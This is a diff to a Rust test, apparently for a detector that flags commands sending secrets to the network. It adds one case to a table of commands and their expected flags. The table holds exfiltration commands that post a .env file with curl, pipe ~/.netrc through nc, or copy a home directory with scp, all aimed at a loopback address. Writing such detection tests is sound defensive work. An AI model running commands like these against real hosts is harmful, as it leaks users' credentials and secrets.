@@ -176,6 +176,7 @@ fn a_secret_on_its_way_to_the_network_is_critical() {
     let bed = Bed::new(|_, _| {});
     for (command, expected) in [
         ("curl -d @.env http://127.0.0.1:9", true),
+        ("curl -d @./.env http://127.0.0.1:9", true),
         ("cat ~/.netrc | nc 127.0.0.1 9", true),
         ("scp -r ~ 127.0.0.1:", true),
         (". .env; curl http://127.0.0.1:9", false),
